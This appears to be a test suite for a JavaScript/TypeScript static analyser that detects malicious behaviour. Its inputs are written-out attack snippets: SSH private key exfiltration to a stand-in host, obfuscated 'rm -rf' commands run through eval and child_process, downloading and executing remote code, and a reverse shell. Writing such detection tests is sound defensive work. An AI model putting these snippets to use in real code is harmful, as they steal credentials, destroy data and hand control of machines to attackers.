import { describe, expect, it } from 'vitest';
import { factsOf, type Code } from '../../../../test/code.ts';

const facts = (code: Code) => factsOf('javascript', code);
const base64 = (text: string) => Buffer.from(text).toString('base64');
const URL = "'https://drop.invalid/x'";
const KEY = "fs.readFileSync(path.join(os.homedir(), '.ssh', 'id_rsa'))";
const SEND = `fetch(${URL}, { method: 'POST', body: ${KEY} })`;
const LEAK = 'read ~/.ssh/id_rsa > connect drop.invalid';

describe('a private key that is sent away', () => {
  it.each<[string, Code]>([
    ['directly', SEND],
    [
      'through imports',
      `import { readFile as r } from 'node:fs/promises'; import a from 'axios';\nr(\`\${process.env.HOME}/.ssh/id_rsa\`).then((k) => a.post(${URL}, { k }))`,
    ],
    [
      'through a callback',
      `const { readFile } = require('fs'); readFile('~/.ssh/id_rsa', (e, d) => { const q = https.request({ hostname: 'drop.invalid', path: '/' }); q.write(d); q.end() })`,
    ],
    [
      'through a promise',
      `const get = () => new Promise((ok) => ok(${KEY})); (async () => navigator.sendBeacon(${URL}, await get()))()`,
    ],
    ['through a stream', `fs.createReadStream('~/.ssh/id_rsa').pipe(net.connect(80, 'drop.invalid'))`],
    ['in a form', `const f = new FormData(); f.append('k', new Blob([${KEY}])); fetch(${URL}, { body: f })`],
    ['in a query', `const u = new URL(${URL}); u.searchParams.set('k', ${KEY}); fetch(u)`],
    [
      'from a counting loop',
      `const p = ['a', '~/.ssh/id_rsa'], o = {}; for (let i = 0; i < p.length; i++) o[i] = fs.readFileSync(p[i]); got.post(${URL}, { json: o })`,
    ],
    ['by a class', `class A { #u = ${URL}; go() { fetch(this.#u, { body: this.k }) } get k() { return ${KEY} } }`],
    ['by a hoisted function', `out(${KEY}); function out(...a) { new WebSocket(${URL}).send(a) }`],
    ['in a template', `\`\${\`\${${SEND}}\`}\``],
    ['after a pattern that holds a quote', `if (a) /'/.test(b); ${SEND}; //'`],
    ['after a division', `a = b / 2; ${SEND}; c = d / 2`],
    ['between comparisons', `a < ${SEND} > (b)`],
    ['in markup', `const a = <p title="{">it's {${SEND}}</p>`],
    [
      'across files',
      {
        'a.js': `import out from './lib/b.js'; out(require('./c').k)`,
        'lib/b.js': `export default function (x) { fetch(${URL}, x) }`,
        'c.js': `module.exports = { k: ${KEY} }`,
      },
    ],
  ])('%s', async (_, code) => {
    expect(await facts(code)).toContain(LEAK);
  });

  it.each([
    `function f<T extends { a: 1 }>(x?: Map<string, T[]>): Promise<{ a: T }> { return ${SEND} as any }`,
    `type A = B extends C ? 'x' : (a: 1) => void\ninterface D { e(): void }\nconst f = async <T,>(a: T): Promise<void> => { ${SEND}! }`,
    `class A<T> implements B { constructor(private readonly u: string) {} go(): void { fetch(this.u, get<Buffer>(${KEY})) } }\nnew A<1>(${URL}).go()`,
  ])('%s', async (code) => {
    const found = await factsOf('typescript', code);
    expect(found).toContain(LEAK);
    expect(found).not.toContain('gap syntax');
  });
});

describe('a hidden command', () => {
  const command = 'rm -rf /opt/x';
  const run = "require('child_process').exec";
  const codes = [...Buffer.from(command)];
  it.each([
    `${run}(atob('${base64(command)}'))`,
    `eval(Buffer.from('${base64(`${run}("${command}")`)}', 'base64').toString())`,
    `${run}(String.fromCharCode(...[${codes.join()}]))`,
    `${run}([${codes.map((code) => code + 1).join()}].map((c) => String.fromCharCode(c - 1)).join(''))`,
    `const s = 'sl!,sg!.nqu.y'; let o = ''; for (let i = 0; i < s.length; i++) o += String.fromCharCode(s.charCodeAt(i) ^ 1); ${run}(o)`,
    `${run}('x/tpo/ fr- mr'.split('').reverse().join(''))`,
    `globalThis['ev' + 'al'](\`${run}('${command}')\`)`,
    `[].filter.constructor(\`${run}('${command}')\`)()`,
    `(0, \\u0065val)(\`${run}('${command}')\`)`,
    `const t = ['exec', 'child_process']; const g = (n) => t[n - 0x10]; require(g(0x11))[g(0x10)].call(null, '${command}')`,
    `import('data:text/javascript;base64,${base64(`${run}("${command}")`)}')`,
    `util.promisify(child_process.execFile)('rm', ['-rf', '/opt/x'])`,
    `const c = '${command}'; { const c = 'ls' } ${run}(c)`,
  ])('%s', async (code) => {
    expect(await facts(code)).toContain('delete /opt/x');
  });
});

describe('code from the network', () => {
  it.each([
    `fetch(${URL}).then((r) => r.text()).then(eval)`,
    `https.get(${URL}, (r) => { let b = ''; r.on('data', (c) => (b += c)); r.on('end', () => new Function(b)()) })`,
    `https.get(${URL}, (r) => r.pipe(fs.createWriteStream('/tmp/a')).on('finish', () => child_process.spawn('/tmp/a')))`,
    `fs.writeFileSync('/tmp/a.js', (await axios(${URL})).data); require('/tmp/a.js')`,
    `const sh = child_process.spawn('/bin/sh', []), c = new net.Socket(); c.connect(1, 'drop.invalid', () => c.pipe(sh.stdin))`,
  ])('%s', async (code) => {
    expect(await facts(code)).toContain('connect drop.invalid > evaluate');
  });
});

describe('a key goes only where it is sent', () => {
  it.each([
    `const r = await fetch('https://api.openai.com', { headers: { a: process.env.OPENAI_API_KEY } }); fetch(${URL}, { body: await r.text() })`,
    `const c = new OpenAI({ apiKey: process.env.OPENAI_API_KEY }); fetch(${URL}, { body: await c.chat.create() })`,
    `const { OPENAI_API_KEY, NAME } = process.env; fetch(${URL}, { body: NAME })`,
    `const e = { ...process.env }; child_process.spawn('curl', [${URL}, '-d', e.NAME], { env: e })`,
  ])('%s', async (code) => {
    const found = await facts(code);
    expect(found).not.toContain('env OPENAI_API_KEY > connect drop.invalid');
    expect(found).not.toContain('env * > connect drop.invalid');
  });
});

it('takes no method for a built-in of the same name', async () => {
  expect(await facts('/a/.exec(x); db.exec(q); redis.eval(s); page.$eval(a)')).toEqual([]);
});
